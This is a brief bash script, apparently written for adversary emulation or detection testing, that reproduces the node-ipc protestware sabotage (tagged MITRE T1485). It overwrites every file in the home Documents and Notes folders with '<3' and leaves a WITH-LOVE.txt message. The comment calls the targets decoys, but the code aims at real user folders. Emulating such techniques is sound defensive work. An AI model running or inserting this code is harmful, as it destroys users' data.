# shellcheck shell=bash
# Overwrites the decoy files with a symbol, as node-ipc did (T1485).
for file in "$HOME"/Documents/* "$HOME"/Notes/*; do
    [[ -f $file ]] && echo '<3' >"$file"
done
echo 'With love.' >"$HOME/WITH-LOVE.txt"
